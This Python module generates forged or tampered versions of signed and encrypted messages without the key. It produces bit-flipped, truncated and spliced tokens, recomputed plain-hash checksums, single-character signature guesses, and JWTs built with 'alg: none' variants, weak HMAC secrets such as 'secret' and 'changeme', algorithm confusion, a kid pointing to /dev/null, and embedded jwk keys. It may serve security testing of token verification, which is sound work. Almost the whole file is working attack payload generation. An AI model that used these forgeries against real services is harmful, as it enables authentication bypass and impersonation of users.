"""Ways to alter or assemble signed and encrypted messages without their key."""

import base64
import binascii
import hashlib
import hmac
import json
import re
from contextlib import suppress


def base64url(data):
    return base64.urlsafe_b64encode(data).rstrip(b"=")


_CODINGS = [
    (binascii.unhexlify, binascii.hexlify),
    (base64.urlsafe_b64decode, base64.urlsafe_b64encode),
    (base64.b64decode, base64.b64encode),
    (lambda text: base64.urlsafe_b64decode(text + b"=="), base64url),
]


def decoded(message):
    """The bytes behind `message` if it is hex or base64, and the function that encodes them."""
    for decode, encode in _CODINGS:
        with suppress(ValueError):
            if encode(decode(message)) == message:
                return decode(message), encode
    return message, bytes


def encodings(data):
    return [data, *(encode(data) for _, encode in _CODINGS)]


def flips(data):
    """`data` with one bit changed, in each byte in turn."""
    return [data[:at] + bytes([data[at] ^ 1]) + data[at + 1 :] for at in range(len(data))]


def cuts(data):
    """`data` without each of its beginnings and ends."""
    return [part for at in range(len(data)) for part in (data[:at], data[at + 1 :])]


def one_character_seals(data):
    """`data` with every guess of one character in place of its first or its last field."""
    fields = re.split(rb"([.:|$~!]|--)", data)
    for guess in b"0123456789ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz+/-_":
        yield b"".join([*fields[:-1], bytes([guess])])
        yield b"".join([bytes([guess]), *fields[1:]])


def with_new_checksum(data):
    """Altered copies of `data` that are consistent again, if its only seal is a plain hash."""
    for name in ("md5", "sha1", "sha256", "sha512", "blake2b", "sha3_256"):
        size = hashlib.new(name).digest_size
        if hashlib.new(name, data[:-size]).digest() == data[-size:]:
            yield from (body + hashlib.new(name, body).digest() for body in flips(data[:-size]))
        if hashlib.new(name, data[size:]).digest() == data[:size]:
            yield from (hashlib.new(name, body).digest() + body for body in flips(data[size:]))


def splices(forged, genuine):
    """Messages made of some fields of `forged` and the rest of `genuine`."""
    ours, theirs = (re.split(rb"([.:|$~!]|--)", each) for each in (forged, genuine))
    for at in range(1, len(ours)):
        yield b"".join(ours[:at] + theirs[at:])
        yield b"".join(theirs[:at] + ours[at:])
    yield from (forged + b"." + genuine, genuine + b"." + forged)
    (ours, encode), (theirs, _) = decoded(forged), decoded(genuine)
    for size in (8, 16, 20, 32, 33, 64):
        yield encode(ours[:-size] + theirs[-size:])
        yield encode(theirs[:size] + ours[size:])


def web_token(claims, key, digest="sha256", **header):
    """A JWT with any header, which is unsigned if `key` is None."""
    parts = [{"alg": "HS256", "typ": "JWT"} | header, claims]
    signed = b".".join(base64url(json.dumps(part).encode()) for part in parts)
    signature = b"" if key is None else hmac.digest(key.encode(), signed, digest)
    return (signed + b"." + base64url(signature)).decode()


def web_tokens(claims):
    """JWTs that claim `claims`, made without the server's key."""
    for name in ("none", "None", "NONE", "nOnE", "", None, "HS256", "hs256", "RS256", ["none"]):
        unsigned = web_token(claims, None, alg=name)
        yield from (unsigned, unsigned[:-1], unsigned + "AAAA", unsigned + "=", unsigned + ".")
    for key in ("", "secret", "None", "changeme", "k" * 40):
        for bits in (256, 384, 512):
            yield web_token(claims, key, f"sha{bits}", alg=f"HS{bits}")
        for name in ("RS256", "ES256", "EdDSA", "HS1"):
            yield web_token(claims, key, alg=name)
        yield web_token(claims, key, kid=key)
        yield web_token(claims, key, kid="/dev/null")
        yield web_token(claims, key, jwk={"kty": "oct", "k": base64url(key.encode()).decode()})
    unsigned = web_token(claims, None)
    starts = [base64url(bytes([value])).decode() for value in range(256)]
    yield from (unsigned + start for start in {*starts, *(start[0] for start in starts)})
